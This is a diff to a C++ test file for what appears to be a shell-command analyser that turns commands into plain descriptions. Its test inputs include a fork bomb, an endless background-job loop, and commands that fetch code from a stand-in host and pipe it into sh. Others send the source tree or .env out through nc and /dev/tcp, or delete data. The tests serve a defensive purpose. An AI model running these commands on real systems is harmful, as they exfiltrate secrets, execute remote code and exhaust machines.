@@ -84,7 +84,8 @@ TEST(ControlFlow, FunctionsAliasesAndTraps) {
       {"f() { rm data; }; export -f f; bash -c f", "delete data"},
       {"alias w='rm -r'\nw data", "delete -r data"},
       {"trap 'rm -r $d' EXIT; d=data", "delete -r data"},
-      {":(){ :|:& };:", "process-kill run :"},
+      {":(){ :|:& };:", "process-kill run copies of itself without end"},
+      {"while :; do tool & done", "process-kill run background jobs without end"},
   });
 }
 
@@ -93,6 +94,8 @@ TEST(Redirection, NamesFilesAndSockets) {
       {"tool > a 2>> b 2>&1 &> /dev/null", "replace a; append b"},
       {"cat .env >&2", "show .env"},
       {"cat .env > /dev/null; x=$(cat .env); wc -l < .env", ""},
+      {"exec {fd}< <(curl h.example); sh <&$fd", "fetch h.example; unseen < download:h.example"},
+      {"tar cf >(nc h.example 1) src", "fetch h.example; send h.example < file:src"},
       {"exec 3< .env; cat <&3", "show .env"},
       {"cat .env > /dev/tcp/h.example/80", "send h.example < file:.env"},
       {"echo 'rm data' > >(sh)", "delete data"},
